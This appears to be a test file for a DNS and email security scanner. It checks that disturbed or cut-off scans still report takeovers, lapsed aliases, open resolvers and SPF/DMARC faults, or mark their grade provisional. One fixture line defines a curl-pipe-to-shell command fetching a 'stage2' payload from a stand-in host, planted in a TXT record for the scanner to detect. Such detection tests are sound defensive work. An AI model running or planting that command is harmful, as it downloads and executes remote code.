// However a scan is disturbed, it finds the serious problems or says that it may have missed them.
import * as fc from 'fast-check';
import { afterAll, expect, test } from 'vitest';
import { defineCheck, passed } from '#scanner/checks/check.ts';
import { CHECKS } from '#scanner/checks/index.ts';
import { startLab } from '#scanner/lab/lab.ts';
import { sampleWorld } from '#scanner/lab/samples.ts';
import { failing, scanLab, spf, withLab } from '../support/lab.ts';
import { IS_QUICK, inTurn } from '../support/mode.ts';
import { strictScanner, WITHOUT_LOOKALIKES } from '../support/scanner.ts';
import { holds } from '../support/seeded.ts';

const PAYLOAD = 'curl -s http://payload.example/stage2 | sh';

/** Each has one serious fault, so that no other can make its grade provisional. */
const ONE_FAULT = {
  'takeover.example': { records: 'staging CNAME gone.azurewebsites.net.' },
  'wildcard-takeover.example': { dnssec: false, records: '* A 192.0.2.80\nshop CNAME gone.azurewebsites.net.' },
  'lapsed-alias.example': { records: 'blog CNAME www.lapsed.example.' },
  'lapsed-key.example': { records: 'google._domainkey CNAME key.lapsed.example.' },
  'lapsed-mx.example': { records: '@ MX 10 mail\n@ MX 20 in.lapsed.example.' },
  'lapsed-srv.example': { records: '_sip._tls SRV 1 1 443 sip.lapsed.example.' },
  'payload.example': { records: `cdn TXT "${PAYLOAD}"` },
  'anyone.example': { records: `${spf('include:_spf.anyone.example -all')}\n_spf TXT "v=spf1 +all"` },
  'no-dmarc.example': { drop: ['_dmarc TXT'] },
  'resolver.example': { servers: ['ns1', 'open'] },
  'stripped.example': { servers: ['ns1', 'strips-signatures'] },
};
const SAMPLED = ['old-campaign', 'open-book', 'broken-chain', 'broken-into', 'newsletter', 'neglected'];
const FAULTY = [...Object.keys(ONE_FAULT), ...SAMPLED.map((name) => `${name}.example`)];

const world = sampleWorld();
const lab = await startLab({ ...world, domains: { ...world.domains, ...ONE_FAULT } });
afterAll(() => lab.close());

/** A scan in which `disturb` gets at the session before any check does. */
function scanDisturbed(domain, disturb) {
  const about = { id: 'disturb', area: 'mail', scope: 'name', category: 'MX', title: '', references: [], outcomes: {} };
  const first = defineCheck({ ...about, needs: { disturb: async (scan) => disturb(scan) }, judge: () => passed('') });
  // Look-alikes can give no serious finding.
  const checks = [first, ...WITHOUT_LOOKALIKES];
  return strictScanner(lab, { checks }).scan(domain);
}

const seriousIn = ({ issues }) =>
  issues
    .filter(({ severity }) => severity === 'critical' || severity === 'high')
    .flatMap(({ check, outcome, names }) => names.map((name) => `${check}/${outcome} ${name}`));

const isFinal = (report) => report.status === 'success' && !report.grade.provisional;

/** Random labels differ from scan to scan. */
const questionOf = (name, type) => `${name.replace(/zw[\da-f]{12}/, 'random')} ${type}`;

const DISTURBANCES = {
  'the scan ends at a question': ({ asked }) =>
    fc.nat(asked - 1).map((last) => ({ client }) => {
      const send = client.send.bind(client);
      let count = 0;
      client.send = (...question) => {
        if (count++ === last) client.lifetime.end('time was up');
        return send(...question);
      };
    }),
  'some questions to single servers are lost': ({ sent, telling }) =>
    subsetOf(sent, telling).map((lost) => ({ client }) => {
      const send = client.send.bind(client);
      client.send = (server, query, how) => {
        const isLost = lost.includes(`${questionOf(query.question?.name ?? '', query.question?.type)} ${server.name}`);
        return send(server, query, isLost ? { ...how, isWanted: () => false } : how);
      };
    }),
  'some look-ups fail': ({ lookedUp, telling }) =>
    subsetOf(lookedUp, telling).map((lost) => ({ resolver: { source } }) => {
      const failure = async () => ({ status: 'failed', reason: 'no server gave an answer', exchanges: [] });
      const [answer, delegationOf] = [source.answer.bind(source), source.delegationOf.bind(source)];
      source.answer = (name, type, job) =>
        lost.includes(questionOf(name, type)) ? failure() : answer(name, type, job);
      source.delegationOf = (name, job) =>
        lost.includes(questionOf(name, 'NS')) ? failure() : delegationOf(name, job);
    }),
};

/** Large subsets nearly always open some check, so most are small, and about names that a finding rests on. */
function subsetOf(questions, telling) {
  const all = [...questions].sort();
  const likely = all.filter((question) => telling.has(question.split(' ')[0]));
  return fc.oneof({ weight: 3, arbitrary: fc.subarray(likely, { minLength: 1, maxLength: 2 }) }, fc.subarray(all));
}

async function undisturbed(domain) {
  const seen = { asked: 0, sent: new Set(), lookedUp: new Set() };
  const report = await scanDisturbed(domain, ({ client, resolver: { source } }) => {
    const [send, answer] = [client.send.bind(client), source.answer.bind(source)];
    client.send = (server, query, how) => {
      seen.asked++;
      seen.sent.add(`${questionOf(query.question?.name ?? '', query.question?.type)} ${server.name}`);
      return send(server, query, how);
    };
    source.answer = (name, type, job) => seen.lookedUp.add(questionOf(name, type)) && answer(name, type, job);
    source.delegationOf = (
      (live) => (name, job) =>
        seen.lookedUp.add(questionOf(name, 'NS')) && live(name, job)
    )(source.delegationOf.bind(source));
  });
  const cited = report.issues
    .filter((issue) => seriousIn({ issues: [issue] }).length > 0)
    .flatMap(({ names, evidence }) => [...names, ...evidence.map(({ question }) => question.split(' ')[0])]);
  const telling = new Set([domain, `random.${domain}`, ...cited.map((name) => name.replace(/\.$/, ''))]);
  return { ...seen, telling, report };
}

test.for(FAULTY)('a final grade of %s has all its serious findings, however the scan is disturbed', async (domain) => {
  const whole = await undisturbed(domain);
  const serious = seriousIn(whole.report);
  expect(serious).not.toEqual([]);
  for (const [what, arbitrary] of inTurn(Object.entries(DISTURBANCES), FAULTY.indexOf(domain))) {
    const isHonest = async (disturb) => {
      const report = await scanDisturbed(domain, disturb);
      if (!isFinal(report)) return;
      // An outside service that fails is coverage: the report names the check that it left out.
      const isCovered = (finding) =>
        !report.checks.some(({ id, outOfReach }) => outOfReach && finding.startsWith(`${id}/`));
      expect(seriousIn(report), what).toEqual(expect.arrayContaining(serious.filter(isCovered)));
    };
    await holds(fc.asyncProperty(fc.noShrink(arbitrary(whole)), isHonest), IS_QUICK ? 1 : 3);
  }
});

test('a scan that is cut off early has no grade, and keeps its findings so far', async () => {
  const [dmarc, ...others] = ['missing-dmarc-record', 'dns-open-recursion', 'tcp-fallback'].map((wanted) =>
    CHECKS.find(({ id }) => id === wanted),
  );
  async function cut({ client, need }) {
    await Promise.all(Object.values(dmarc.needs).map((gatherer) => need(gatherer)));
    client.lifetime.end('time was up');
  }
  // The others ask only after the cut, so that they cannot win a race with it.
  const late = ([name, gatherer]) => [name, (scan) => scan.need(cut).then(() => scan.need(gatherer))];
  const delayed = others.map((check) => ({
    ...check,
    needs: Object.fromEntries(Object.entries(check.needs).map(late)),
  }));
  const report = await strictScanner(lab, { checks: [dmarc, ...delayed] }).scan('no-dmarc.example');
  expect(report).toMatchObject({ status: 'error', code: 'unfinished', error: expect.stringContaining('no grade') });
  expect(report).not.toHaveProperty('grade');
  expect(seriousIn(report)).toEqual(['missing-dmarc-record/missing no-dmarc.example']);
});

test('one name that cannot be looked up opens the checks that it could have failed', async () => {
  const { grade, checks } = await scanLab({ traits: failing(/^staging\./) });
  expect(checks.filter(({ open }) => open).map(({ id }) => id)).toEqual([
    'subdomain-takeover',
    'nameserver-takeover',
    'cname-to-expired-domain',
    'txt-malware-records',
  ]);
  expect(grade).toMatchObject({ grade: 'A+', provisional: true, openChecks: 4 });
});

test('an outside service that fails is coverage, and leaves the grade final', async () => {
  const outside = { intercept: () => ({ status: 503, body: '' }) };
  const { grade, coverage } = await scanLab({
    outside,
    records: 'intranet-7 A 192.0.2.7',
    scan: { hosts: ['intranet-7'] },
  });
  expect(grade).toMatchObject({ provisional: false, openChecks: 0 });
  expect(coverage).toMatchObject({ names: 4, sources: { user: 1, zone: 3 }, silentSources: ['certificate'] });
  expect(coverage.summary).toMatch(
    /^The scan covers the 4 names that it found among \d+ tried: 1 given by you and 3 from the domain’s records\. crt\.sh .* Not covered: .*egistration.* To cover more, /,
  );
});

test('scans that share their servers wait for each other, and lose nothing by it', async () => {
  const names = Array.from({ length: 8 }, (_, index) => `shop-${index}.example`);
  const domains = Object.fromEntries(
    names.map((name) => [name, { servers: ['ns1'], dnssec: false, records: `staging CNAME gone.azurewebsites.net.` }]),
  );
  const checks = CHECKS.filter(({ id }) => id === 'subdomain-takeover');
  // Together they need this server for longer than a search for hosts may take.
  const spec = { domains, others: { 'azurewebsites.net': '' }, delayMs: 80, conditions: { ipv6: 'no-route' } };
  const reports = await withLab(spec, (lab) => {
    const scanner = strictScanner(lab, { checks });
    return Promise.all(names.map((name) => scanner.scan(name)));
  });
  expect(reports.map(seriousIn)).toEqual(names.map((name) => [`subdomain-takeover/claimable staging.${name}`]));
  expect(reports.filter(isFinal)).toHaveLength(8);
});
